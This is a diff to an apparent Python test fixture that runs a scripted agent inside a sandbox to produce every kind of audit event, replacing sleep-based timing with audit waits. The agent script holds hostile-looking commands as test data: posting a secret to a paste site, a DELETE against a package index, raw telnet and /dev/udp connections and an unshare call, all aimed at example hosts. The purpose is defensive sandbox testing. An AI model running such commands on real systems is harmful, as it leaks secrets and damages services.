@@ -1,9 +1,9 @@
 """A real, traced run that makes every type of event, for the tests of the page."""
 import json
 import textwrap
-import time
 
 from . import isolation
+from .audit import Audit
 from .git_server import GitServer
 from .llm import Models
 from .origins import Reply
@@ -23,7 +23,7 @@ AGENT = textwrap.dedent(f"""\
     curl -s https://paste.example.org/upload -d secret
     curl -s -X DELETE https://packages.example.com/simple/package-1/
     curl -s https://packages.example.com/slow
-    sleep 1.2 | curl -s telnet://db.example.com:5432
+    curl -s telnet://db.example.com:5432
     unshare --user true
     bash -c 'echo >/dev/udp/192.0.2.1/9'
     git -C /tmp/app -c user.name=a -c user.email=a@example.com commit -q --allow-empty -m Fix
@@ -54,9 +54,17 @@ def make_record(origin, raw_origin, run, yett, path):
     origin("git.example.com", GitServer(path).create("acme/app"))
     origin("llm.example.com", Models([COMPLETION]))
     origin("tools.example.com")
-    origin("packages.example.com", lambda request: Reply(
-        200, "x" * 40_000 if request.path != "/slow" else time.sleep(1.2) or "late"))
-    raw_origin("db.example.com", lambda wire: time.sleep(1.2), port=5432)
+    # These two last until the record has them as open.
+    audit = Audit(path / "agent-run.jsonl")
+
+    def packages(request):
+        if request.path != "/slow":
+            return Reply(200, "x" * 40_000)
+        audit.wait(type="http_open", url="https://packages.example.com/slow")
+        return Reply(200, "late")
+
+    origin("packages.example.com", packages)
+    raw_origin("db.example.com", lambda wire: audit.wait(type="tcp_open"), port=5432)
     workspace = path / "app"
     workspace.mkdir()
     (workspace / "agent.sh").write_text(AGENT)
@@ -64,6 +72,7 @@ def make_record(origin, raw_origin, run, yett, path):
         json.dumps({"model": "coder", "messages": [{"role": "user", "content": PROMPT}]}))
     isolation.give_to_user(workspace)
     sandbox = run.start(["sh", "agent.sh"], "--id", "fix-42", "--trace", "--workspace", workspace,
+                        "--audit", audit.path, audit=False,
                         policy=policy(), env={"KEY": "a-dummy-key-0123456789"})
     wait_until(lambda: "finished" in sandbox.stdout, lambda: sandbox.stderr, timeout=120)
     for command in (["exec", "fix-42", "--", "ls", "src"], ["pause", "fix-42"],
@@ -74,4 +83,4 @@ def make_record(origin, raw_origin, run, yett, path):
         done = yett(*command, unprivileged=True)
         assert done.returncode == 0, done.stderr
     sandbox.wait()
-    return sandbox.audit
+    return audit
